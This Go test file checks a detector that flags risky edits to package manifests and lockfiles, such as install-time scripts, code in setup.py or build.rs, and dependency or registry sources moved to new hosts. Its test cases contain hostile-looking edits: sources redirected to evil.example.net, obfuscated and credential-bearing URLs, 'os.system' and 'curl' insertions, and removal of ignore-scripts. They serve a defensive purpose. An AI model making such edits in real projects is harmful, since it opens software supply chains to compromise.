package manifest

import (
	"fmt"
	"strings"
	"testing"

	"github.com/google/go-cmp/cmp"
	"golang.org/x/text/encoding/unicode"

	"github.com/sandstile/sandstile/internal/testutil/assert"
)

const (
	packageJSON = `{
  "name": "shop",
  "version": "1.0.0",
  "homepage": "https://shop.example.com",
  "scripts": {
    "test": "jest",
    "prepare": "npm run build && node --require ./hook tools/setup",
    "build": "run-s 'make:*'",
    "make:css": "sass a.scss"
  },
  "dependencies": {"left-pad": "^1.0.0"}
}`
	packageLock = `{"lockfileVersion": 3, "packages": {
  "node_modules/a": {"version": "1.0.0", "resolved": "https://registry.npmjs.org/a/-/a-1.0.0.tgz", "funding": {"url": "https://opencollective.com/a"}},
  "node_modules/own": {"resolved": "packages/own", "link": true}
}}`
	yarnLock  = "# yarn lockfile v1\n\na@^1.0.0:\n  version \"1.0.0\"\n  resolved \"https://registry.yarnpkg.com/a/-/a-1.0.0.tgz#1\"\n"
	berryLock = "__metadata:\n  version: 8\n\"a@npm:^1.0.0\":\n  resolution: \"a@npm:1.0.0\"\n"
	pnpmLock  = "lockfileVersion: '9.0'\npackages:\n  a@1.0.0:\n    resolution: {integrity: sha512-x}\n    deprecated: See https://a.example.com\n"
	cargoLock = "[[package]]\nname = \"a\"\nversion = \"1.0.0\"\nsource = \"" + cratesIndex + "\"\n"
	cargoTOML = "[package]\nname = \"a\"\nversion = \"1.0.0\"\nrepository = \"https://github.com/a/a\"\n[dependencies]\nb = \"1\"\n"
	uvLock    = "[[package]]\nversion = \"1.0.0\"\nsource = { registry = \"https://pypi.org/simple\" }\nwheels = [{ url = \"https://files.pythonhosted.org/a-1.0.0.whl\" }]\n"
	pyproject = "[build-system]\nrequires = [\"hatchling>=1.0.0\", \"cython<3\"]\nbuild-backend = \"hatchling.build\"\n[project]\nversion = \"1.0.0\"\ndependencies = [\"a\"]\n"
	setupPy   = `from setuptools import setup
# The package.
VERSION = (1, 0, 0)
requires = ["a>=1"]
setup(
    name="shop",
    version="1.0.0",
    long_description=open(f"{here['dir']}/README").read(),
    install_requires=["b>=2"],
)
`
	buildRs = "// Tells the version.\nfn main() {\n    println!(\"cargo:rustc-env=V={}\", \"1.0.0\");\n}\n"
	gemfile = "source \"https://rubygems.org\"\n\ngem \"rails\", \"~> 1.0.0\", require: false # the framework\n"
	npmrc   = "ignore-scripts=true\nsave-exact=true\n"

	newHost = "from evil.example.net,"
)

// Each edit replaces old with replacement in a file's content. Want is a part of the expected finding, or "" if the edit needs no consent.
var edits = []struct{ name, content, old, replacement, want string }{
	{"package.json", packageJSON, "1.0.0", "2.0.0", ""},
	{"package.json", packageJSON, `"jest"`, `"vitest", "lint": "eslint ."`, ""},
	{"package.json", packageJSON, `"left-pad"`, `"@a/b": "npm:c@1", "d": "workspace:*", "e": "file:../e", "left-pad"`, ""},
	{"package.json", packageJSON, "shop.example.com", "other.example.com", ""},
	{"package.json", packageJSON, `"prepare"`, `"by-hand"`, ""},
	{"package.json", packageJSON, "\n", "", ""},
	{"package.json", packageJSON, `"test"`, `"postinstall"`, "{its script postinstall runs at install time 6}"},
	{"a/b/package.json", "", "", `{"scripts": {"preinstall": "x"}}`, "script preinstall"},
	{"package.json", packageJSON, `"test"`, `"post\u0069nstall"`, "script postinstall"},
	{"package.json", packageJSON, `"dependencies"`, `"scripts": {"install": "x"}, "dependencies"`, "script install"},
	{"package.json", packageJSON, `"make:css"`, `"prepare": "x", "make:css"`, "script prepare"},
	{"package.json", packageJSON, `"test"`, `"version"`, "{its lifecycle script version runs by itself 6}"},
	{"package.json", packageJSON, `"test"`, `"prebuild"`, "script prebuild"},
	{"package.json", packageJSON, "sass", "curl", "script make:css"},
	{"package.json", packageJSON, `"name"`, `"pnpm": {"onlyBuiltDependencies": ["a"]}, "name"`, "may run their install scripts"},
	{"package.json", packageJSON, "^1.0.0", "someone/left-pad#main", "from github.com"},
	{"package.json", packageJSON, "^1.0.0", "git@evil.example.net:a/b.git", newHost},
	{"package.json", packageJSON, `"jest",`, `"jest"`, "cannot be parsed"},
	{"package.json", `{"scripts": {"install": "x"},}`, ",}", "}", "script install"},
	{"pnpm-workspace.yaml", "packages: [a]\ncatalog: {b: ^1.0.0}\n", "1.0.0", "2.0.0", ""},
	{"pnpm-workspace.yaml", "packages: [a]\n", "\n", "\ndangerouslyAllowAllBuilds: true\n", controlsInstalls},
	{"composer.json", `{"scripts": {"test": "phpunit", "post-install-cmd": ["@assets"], "assets": "a"}}`, "phpunit", "pest", ""},
	{"composer.json", `{"scripts": {"test": "phpunit", "post-install-cmd": ["@assets"], "assets": "a"}}`, `"a"`, `"b"`, "script assets"},

	{"package-lock.json", packageLock, "1.0.0", "2.0.0", ""},
	{"package-lock.json", packageLock, "opencollective.com", "patreon.com", ""},
	{"package-lock.json", "", "", packageLock, ""},
	{"package-lock.json", packageLock, "registry.npmjs.org", "evil.example.net", newHost + " which it did not use before 2}"},
	{"package-lock.json", packageLock, "registry.npmjs.org", "opencollective.com", "from opencollective.com"},
	{"package-lock.json", packageLock, "registry.npmjs.org", "registry.npmjs.org:secret@evil.example.net", newHost},
	{"package-lock.json", packageLock, "registry.npmjs.org", `evil.example.net\\@registry.npmjs.org`, "from evil.example.net"},
	{"package-lock.json", packageLock, "https://registry.npmjs.org", `h\ttTPS:\u0065vil.example.net`, newHost},
	{"package-lock.json", packageLock, "registry.npmjs.org", "user:pass/word@evil.example.net", "from user,"},
	{"package-lock.json", packageLock, "https://registry", "http://registry", "from http://registry.npmjs.org"},
	{"package-lock.json", strings.Replace(packageLock, "registry.npmjs.org", "npm.corp.example", 1), "npm.corp.example", "registry.npmjs.org", "from registry.npmjs.org"},
	{"package-lock.json", `{"dependencies": {"funding": {"version": "1"}}}`, `"1"`, `"git+ssh://git@evil.example.net:a/b"`, newHost},
	{"package-lock.json", packageLock, `  "node_modules/own"`, `<<<<<<< ours`, "cannot be parsed"},
	{"yarn.lock", yarnLock, "1.0.0", "2.0.0", ""},
	{"yarn.lock", yarnLock, "registry.yarnpkg.com", "registry.npmjs.org", ""},
	{"yarn.lock", yarnLock, "https://registry.yarnpkg.com", `https\u003a//evil.example.net`, newHost},
	{"yarn.lock", berryLock, "1.0.0", "2.0.0", ""},
	{"yarn.lock", berryLock, "npm:1.0.0", "npm:1.0.0::__archiveUrl=https%3A%2F%2Fevil.example.net%2Fa.tgz", newHost},
	{"pnpm-lock.yaml", pnpmLock, "a.example.com", "b.example.com", ""},
	{"pnpm-lock.yaml", pnpmLock, "integrity: sha512-x", "tarball: 'https://evil.example.net/a.tgz'", newHost},
	{"pnpm-lock.yaml", pnpmLock, "deprecated: See https://a.example.com", "deprecated: &a https://evil.example.net\n---\ntarball: https://evil.example.net", newHost},
	{"bun.lock", `{"packages": {"a": ["a@1.0.0", ""],},}`, "a@1.0.0", "a@https://evil.example.net/a.tgz", newHost},
	{"cargo.lock", cargoLock, "1.0.0", "2.0.0", ""},
	{"cargo.lock", cargoLock, cratesIndex, "git+https://github.com/someone/a#1", "from github.com"},
	{"uv.lock", uvLock, "1.0.0", "2.0.0", ""},
	{"uv.lock", uvLock, "files.pythonhosted.org", "evil.example.net", newHost},
	{"poetry.lock", "[[package]]\ndescription = \"a\"\n", `"a"`, `"See https://a.example.com"`, ""},
	{"poetry.lock", "[[package]]\n", "\n", "\n[package.source]\nurl = \"https://evil.example.net/simple\"\n", newHost},
	{"pipfile.lock", `{"_meta": {"sources": [{"url": "https://pypi.org/simple"}]}}`, "pypi.org", "evil.example.net", newHost},
	{"requirements.txt", "a==1.0.0\n", "1.0.0", "2.0.0 # https://a.example.com\nb>=1", ""},
	{"requirements-dev.txt", "a==1\n", "a==1", "--extra-index-url=https://evil.example.net/simple", newHost},
	{"requirements/dev.txt", "a==1\n", "a==1", "# why \\\n-ihttps://evil.exa\\\nmple.net", newHost},
	{"gemfile.lock", "GEM\n  remote: https://rubygems.org/\n  specs:\n    a (1.0.0)\n", "1.0.0", "2.0.0", ""},
	{"gemfile.lock", "GEM\n  remote: https://rubygems.org/\n", "rubygems.org", "evil.example.net", newHost},
	{"composer.lock", `{"packages": [{"homepage": "https://a.example", "dist": {"url": "https://api.github.com/a"}}]}`, "a.example", "b.example", ""},
	{"composer.lock", `{"packages": [{"dist": {"url": "https:\/\/api.github.com\/a"}}]}`, "api.github.com", "evil.example.net", newHost},
	{"pubspec.lock", "packages:\n  a:\n    description: {url: \"https://pub.dev\"}\n", "pub.dev", "evil.example.net", newHost},
	{"gradle/wrapper/gradle-wrapper.properties", `distributionUrl=https\://services.gradle.org/g-8.zip`, "services.gradle.org", "evil.example.net", newHost},

	{"setup.py", setupPy, "1.0.0", "2.0.0rc1", ""},
	{"setup.py", setupPy, "(1, 0, 0)", `(1, 1, 0, "dev")`, ""},
	{"setup.py", setupPy, `"b>=2"]`, `"b>=3", "c; python_version < '3.9'"], url="https://a.example"`, ""},
	{"setup.py", setupPy, `"a>=1"`, `"a>=2", "d"`, ""},
	{"setup.py", setupPy, "# The package.", "\n# It's the shop.", ""},
	{"setup.py", setupPy, "from setup", "\"\"\"A shop.\n\nIt sells.\"\"\"\nfrom setup", ""},
	{"setup.py", "", "", setupPy, runsAsCode},
	{"setup.py", setupPy, "# The package.", "import os; os.system('x')", runsAsCode},
	{"setup.py", setupPy, "# The package.", "# a\rimport evil", runsAsCode},
	{"setup.py", setupPy, "# The package.", "# coding: utf-7", runsAsCode},
	{"setup.py", setupPy, `"1.0.0"`, `evil()`, runsAsCode},
	{"setup.py", setupPy, `"1.0.0"`, `f"{evil()}"`, runsAsCode},
	{"setup.py", setupPy, `"1.0.0"`, `"1".__class__`, runsAsCode},
	{"setup.py", setupPy, "(1, 0, 0)", `"1; curl"`, runsAsCode},
	{"setup.py", setupPy, `"b>=2"`, `"b @ https:" "//evil.example.net/b"`, runsAsCode},
	{"setup.py", setupPy, `name="shop"`, `name="shop", setup_requires=["x"]`, runsAsCode},
	{"setup.py", "x = f\"{\"#\"}\"\n", `"}"`, `" + evil()}"`, runsAsCode},
	{"setup.cfg", "[metadata]\nversion = 1\nurl = https://a.example\n", "a.example", "b.example", ""},
	{"setup.cfg", "[options]\nzip_safe = no\n", "zip_safe = no", "cmdclass =\n  build = evil.Build", "its cmdclass"},
	{"pyproject.toml", pyproject, "1.0.0", "2.0.0", ""},
	{"pyproject.toml", pyproject, "cython<3", "Cython>=3", ""},
	{"pyproject.toml", pyproject, "cython<3", "evil", "build requirement evil"},
	{"pyproject.toml", pyproject, "hatchling.build", "evil", "build-backend"},
	{"pyproject.toml", pyproject, "[project]", "[tool.hatch.build.hooks.custom]\n[project]", "hooks"},
	{"pyproject.toml", pyproject, `["a"]`, `["a @ git+https://evil.example.net/a"]`, newHost},
	{"build.rs", buildRs, "1.0.0", "2.0.0", ""},
	{"build.rs", buildRs, "Tells the", `Says "the"`, ""},
	{"build.rs", buildRs, "// Tells the version.", "use evil::*;", runsAsCode},
	{"build.rs", `get("10.0.0.1")`, "10.0.0.1", "10.0.0.2", runsAsCode},
	{"build.rs", `let a = r#"a"// "#;`, `"#;`, `"#; evil();`, runsAsCode},
	{"build.rs", buildRs, buildRs, "", ""},
	{"cargo.toml", cargoTOML, `b = "1"`, "b = \"2\"\nc = { path = \"crates/c\" }", ""},
	{"cargo.toml", cargoTOML, "[dep", "build = \"tools/x.rs\"\n[dep", "its package.build"},
	{"cargo.toml", cargoTOML, `"1"`, `{ git = "https://github.com/someone/b" }`, "from github.com"},
	{"gemfile", gemfile, `"~> 1.0.0"`, "\"~> 2.0\"\ngem 'b'", ""},
	{"gemfile", gemfile, `"rails"`, "\"#{`curl`}\"", runsAsCode},
	{"gemfile", gemfile, "require: false", `git: "https://evil.example.net/a"`, newHost},
	{"a.gemspec", "Gem::Specification.new do |s|\n  s.version = '1'\nend\n", "s.version = '1'", "s.extensions = ['x']", runsAsCode},

	{".npmrc", npmrc, "save-exact=true", "; why\nsave-exact = false\nfund=false", ""},
	{".npmrc", npmrc, "ignore-scripts=true\n", "", controlsInstalls},
	{".npmrc", npmrc, npmrc, "", controlsInstalls},
	{".npmrc", npmrc, "save-exact=true", "# why\rscript-shell=./x", controlsInstalls},
	{"web/.npmrc", "", "", "registry=https://evil.example.net", controlsInstalls},
	{".yarnrc.yml", "", "", "yarnPath: x.cjs", controlsInstalls},
	{".cargo/config.toml", "", "", "[build]\nrustc-wrapper = \"x\"", controlsInstalls},
	{".pnpmfile.cjs", "", "", "evil()", runsAsCode},
}

func TestCompareReportsOnlyNewCodeAndHosts(t *testing.T) {
	encodings := map[string]func(string) string{
		"as it is":   func(text string) string { return text },
		"with CRLF":  func(text string) string { return strings.ReplaceAll(text, "\n", "\r\n") },
		"with a BOM": func(text string) string { return "\ufeff" + text },
		"in UTF-16": func(text string) string {
			return assert.Must(unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(text))(t)
		},
	}
	for _, edit := range edits {
		if !IsManifest(edit.name) || !strings.Contains(edit.content, edit.old) {
			t.Fatalf("%s is no manifest, or lacks %q", edit.name, edit.old)
		}
		for encoding, encode := range encodings {
			findings := Compare(edit.name, []byte(edit.content), []byte(encode(strings.ReplaceAll(edit.content, edit.old, edit.replacement))))
			if (len(findings) == 0) != (edit.want == "") || !strings.Contains(fmt.Sprint(findings), edit.want) {
				t.Errorf("%s with %q, saved %s: got %v, want %q", edit.name, edit.replacement, encoding, findings, edit.want)
				break
			}
		}
	}
}

func TestIsManifestRejectsSimilarNames(t *testing.T) {
	for _, name := range []string{"src/commands/build.rs", "my-package.json", "config.toml", "docs/setup.py.txt", "requirements/a/b.txt"} {
		if IsManifest(name) {
			t.Errorf("%s counts as a manifest", name)
		}
	}
}

func TestFilesRunListsBuildScripts(t *testing.T) {
	for _, test := range []struct{ name, content, want string }{
		{"cargo.toml", cargoTOML, "build.rs"},
		{"a/cargo.toml", "[package]\nbuild = \"src/build.rs\"", "a/src/build.rs"},
		{"pyproject.toml", "[build-system]\nbuild-backend = \"own\"\nbackend-path = [\"tools\"]", "tools/own.py tools/own/__init__.py"},
		{"package.json", `{"scripts": {"install": "tsc src/index.ts", "test": "node test.js"}}`, ""},
	} {
		if diff := cmp.Diff(test.want, strings.Join(FilesRun(test.name, []byte(test.content)), " ")); diff != "" {
			t.Errorf("%s (-want +got):\n%s", test.name, diff)
		}
	}
	assert.Contains(t, fmt.Sprint(FilesRun("web/package.json", []byte(packageJSON))), "web/hook.js", "web/tools/setup.js")
}

func FuzzCompare(f *testing.F) {
	for _, edit := range edits {
		f.Add(edit.name, strings.ReplaceAll(edit.content, edit.old, edit.replacement))
	}
	f.Fuzz(func(t *testing.T, name, content string) {
		if !IsManifest(name) {
			return
		}
		Compare(name, nil, []byte(content))
		FilesRun(name, []byte(content))
		if findings := Compare(name, []byte(content), []byte(content)); len(findings) > 0 && !strings.Contains(findings[0].Why, "cannot be parsed") {
			t.Errorf("no change gives %v", findings)
		}
	})
}
